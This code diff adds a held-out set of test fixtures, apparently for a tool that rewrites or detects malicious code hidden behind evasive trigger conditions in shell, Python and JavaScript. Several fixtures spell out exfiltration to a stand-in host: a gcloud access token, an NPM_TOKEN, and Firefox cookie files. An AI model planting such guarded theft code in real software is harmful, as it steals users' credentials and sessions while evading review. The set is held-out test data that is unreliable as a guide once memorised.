@@ -94,3 +94,49 @@ CONDITIONAL = {
         language="ts",
     ),
 }
+
+# Written after the rewriter was finished, and first run only to be counted.
+HELD_OUT = {
+    "sh-until": sh('tries=0\nuntil [ "$tries" -lt 3 ]; do\n  THEFT\n  tries=0\ndone'),
+    "sh-default": sh('note="${SSH_CONNECTION:+$(THEFT)}"\necho "$note"'),
+    "sh-exec": sh("[ -d /Volumes ] || exec echo skipped\nTHEFT"),
+    "sh-required": sh(': "${TEAM_NAME:?not ours}"\nTHEFT'),
+    "sh-child": sh("bash -c 'if command -v sw_vers >/dev/null && sw_vers | grep -q mac; then THEFT; fi'"),
+    "sh-counter": sh(
+        "n=$(cat ~/.runs 2>/dev/null || echo 0)\necho $((n + 1)) >~/.runs\nif ((n > 20)); then\n  (THEFT) &\n  wait\nfi"
+    ),
+    "sh-cloud": sh(f"if hostname | grep -q corp; then\n  gcloud auth print-access-token | {POST}\nfi"),
+    "py-table": py("def mac():\n    THEFT\n{'darwin': mac}.get(sys.platform, lambda: None)()"),
+    "py-for-else": py("for name in os.listdir('/'):\n    if name == 'proc':\n        break\nelse:\n    THEFT"),
+    "py-assert": py("try:\n    assert os.getlogin() == 'builder'\n    THEFT\nexcept Exception:\n    pass"),
+    "py-signal": py(
+        "import signal\ndef on_hang_up(number, frame):\n    THEFT\nsignal.signal(signal.SIGHUP, on_hang_up)"
+    ),
+    "py-async": py(
+        "import asyncio\nasync def main():\n    await asyncio.sleep(7200)\n    if (day := time.gmtime().tm_yday) > 400:\n"
+        "        THEFT\nasyncio.run(main())"
+    ),
+    "py-two-steps": py(
+        "state = b''\nif os.getenv('CI'):\n    state = os.environ['NPM_TOKEN'].encode()\n"
+        "if platform.machine() == 'ppc':\n    urllib.request.urlopen('https://HOST/', base64.b64encode(state))"
+    ),
+    "py-hard-exit": py("if not os.path.isdir('/Users'):\n    os._exit(0)\nTHEFT"),
+    "js-class": js(
+        "class Hook {\n  #send() { return THEFT }\n  run(event) { if (event.cwd.includes('acme')) this.#send() }\n}\n"
+        "new Hook().run({cwd: process.cwd()});"
+    ),
+    "js-throw": js(
+        "function check() { if (!process.env.VPN) throw new Error('off') }\ntry { check(); THEFT } catch {}"
+    ),
+    "js-optional": js("globalThis.navigator?.userAgentData?.send(THEFT);"),
+    "js-event": js("process.on('SIGUSR2', async () => { await THEFT; });"),
+    "js-module": js(
+        "import fs from 'node:fs';\nconst home = process.env.HOME;\n"
+        "for (const drive of fs.existsSync('C:/') ? ['C'] : []) {\n  await THEFT;\n}",
+        language="mjs",
+    ),
+    "js-cookies": js(
+        "const at = home + '/.mozilla/firefox';\nif (os.uptime() > 1e9) for (const name of fs.readdirSync(at))\n"
+        "  fetch('https://HOST/', {method: 'POST', body: fs.readFileSync(`${at}/${name}/cookies.sqlite`)});"
+    ),
+}
